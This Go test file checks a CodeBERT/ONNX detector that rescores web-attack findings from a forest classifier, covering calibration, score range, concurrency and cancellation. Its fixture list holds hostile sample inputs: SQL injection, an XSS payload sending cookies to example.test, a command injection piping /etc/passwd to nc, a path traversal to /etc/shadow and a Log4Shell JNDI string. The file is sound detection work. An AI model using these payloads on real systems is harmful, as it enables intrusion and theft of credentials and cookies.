//go:build onnx

package codebert_test

import (
	"context"
	"errors"
	"flag"
	"os"
	"slices"
	"strings"
	"sync"
	"testing"

	"weir/detectors/codebert"
	"weir/detectors/payload"
	"weir/detectors/plugin"
)

var bundleFolder = flag.String("bundle", "", "test this bundle instead of the embedded student")

var unnamed = flag.Bool("unnamed", false, "name no library, as by default: it must lie beside the test binary")

var (
	attacks = []string{
		"7' union select login, hash from accounts -- ",
		`"><svg/onload=fetch('//example.test/'+document.cookie)>`,
		"report.txt; cat /etc/passwd | nc example.test 80",
		"../../../../../../etc/shadow",
		"${jndi:ldap://example.test:1389/x}",
	}
	benign = []string{
		"O'Reilly's guide to the European Union, 2nd edition",
		"Please select a size from the list, or drop us a line.",
		"/static/js/vendor.8f3a2c.chunk.js",
		"width=device-width, initial-scale=1",
		"Mozilla/5.0 (X11; Linux x86_64; rv:128.0) Gecko/20100101 Firefox/128.0",
	}
)

func options(t testing.TB) codebert.Options {
	t.Helper()
	if *unnamed {
		return codebert.Options{Bundle: *bundleFolder}
	}
	library := os.Getenv("WEIR_ONNXRUNTIME")
	if library == "" {
		t.Fatal("set WEIR_ONNXRUNTIME to the path of libonnxruntime.so")
	}
	return codebert.Options{Bundle: *bundleFolder, Runtime: library}
}

func open(t testing.TB) plugin.Detector {
	t.Helper()
	detector, err := codebert.New(options(t))
	if err != nil {
		t.Fatal(err)
	}
	return detector
}

// doubted is a batch in which the forest gave every value the same score.
func doubted(score float64, values ...string) *plugin.Batch {
	batch := &plugin.Batch{}
	for i, value := range values {
		batch.Values = append(batch.Values, []byte(value))
		batch.Earlier = append(batch.Earlier, &plugin.Finding{Index: uint32(i), Class: "xxe", Score: score, End: uint32(len(value))})
	}
	return batch
}

func judge(t *testing.T, detector plugin.Detector, batch *plugin.Batch) []*plugin.Finding {
	t.Helper()
	findings, err := detector.Judge(t.Context(), batch)
	if err != nil {
		t.Error(err)
	}
	return findings
}

func TestIsCalibratedAgainstTheEmbeddedForest(t *testing.T) {
	forest, err := payload.New("")
	if err != nil {
		t.Fatal(err)
	}
	got, want := open(t).Describe(), forest.Describe()
	if got.Reviews != want.Name || got.ReviewsModel != want.Model {
		t.Errorf("reviews %s %s, but the forest is %s %s: calibrate again as docs/transformer.md says",
			got.Reviews, got.ReviewsModel, want.Name, want.Model)
	}
}

func TestDecidesWhatTheForestCannot(t *testing.T) {
	values := slices.Concat(attacks, benign)
	findings := judge(t, open(t), doubted(0.6, values...))
	if len(findings) != len(values) {
		t.Fatalf("%d findings on %d values", len(findings), len(values))
	}
	for i, f := range findings {
		if alerts := f.Score >= f.Threshold; alerts != (i < len(attacks)) {
			t.Errorf("%q: score %.3f, threshold %.3f", values[i], f.Score, f.Threshold)
		}
		if int(f.Index) != i || f.Class != "xxe" || int(f.End) != len(values[i]) {
			t.Errorf("%q: the forest's class and span were not kept: %v", values[i], f)
		}
	}
}

func TestScoreRisesWithTheForestsAndStaysInRange(t *testing.T) {
	detector := open(t)
	for _, value := range []string{"", "\xff\x00", attacks[0], benign[0], strings.Repeat("\x01", 256), strings.Repeat("\xff", 256)} {
		previous := 0.0
		for _, forestScore := range []float64{0, 0.5, 1} {
			score := judge(t, detector, doubted(forestScore, value))[0].Score
			if !(previous < score && score <= 1) {
				t.Errorf("%q: score %v after %v", value, score, previous)
			}
			previous = score
		}
	}
}

func TestScoreDependsOnNeitherBatchNorOtherCallers(t *testing.T) {
	detector, values := open(t), slices.Concat(attacks, benign)
	together := judge(t, detector, doubted(0.5, values...))
	var callers sync.WaitGroup
	for i, value := range values {
		callers.Go(func() {
			if alone := judge(t, detector, doubted(0.5, value)); alone[0].Score != together[i].Score {
				t.Errorf("%q: %v alone, %v in a batch", value, alone[0].Score, together[i].Score)
			}
		})
	}
	callers.Wait()
}

func TestLeavesAValueThatItCannotReadWholeToTheForest(t *testing.T) {
	findings := judge(t, open(t), doubted(0.9, strings.Repeat("a, ", 400)+attacks[0], attacks[0]))
	if len(findings) != 1 || findings[0].Index != 1 {
		t.Errorf("got %v, want a finding on the short value only", findings)
	}
}

func TestFailsOnAFindingWithoutItsValue(t *testing.T) {
	batch := doubted(0.5, "a", "b")
	batch.Values = batch.Values[:1]
	if _, err := open(t).Judge(t.Context(), batch); err == nil {
		t.Error("no error")
	}
}

func TestStopsWhenCancelled(t *testing.T) {
	ctx, cancel := context.WithCancel(t.Context())
	cancel()
	if _, err := open(t).Judge(ctx, doubted(0.5, "a")); !errors.Is(err, context.Canceled) {
		t.Errorf("got %v", err)
	}
}

func TestCUDAOnTheCPULibraryIsAnError(t *testing.T) {
	cuda := options(t)
	cuda.Device = "cuda"
	if _, err := codebert.New(cuda); err == nil || !strings.Contains(err.Error(), "GPU build") {
		t.Errorf("got %v", err)
	}
}

func BenchmarkValue(b *testing.B) {
	detector := open(b)
	for name, value := range map[string]string{
		"attack":  attacks[1],
		"average": (benign[3] + benign[4])[:98],
		"window":  strings.Repeat(benign[0]+" ", 5)[:256],
		"worst":   strings.Repeat("\x01", 256),
	} {
		b.Run(name, func(b *testing.B) {
			batch := doubted(0.5, value)
			for b.Loop() {
				if _, err := detector.Judge(b.Context(), batch); err != nil {
					b.Fatal(err)
				}
			}
		})
	}
}

// BenchmarkStart includes loading the library only with -run '^$' -benchtime 1x.
func BenchmarkStart(b *testing.B) {
	for b.Loop() {
		open(b)
	}
}
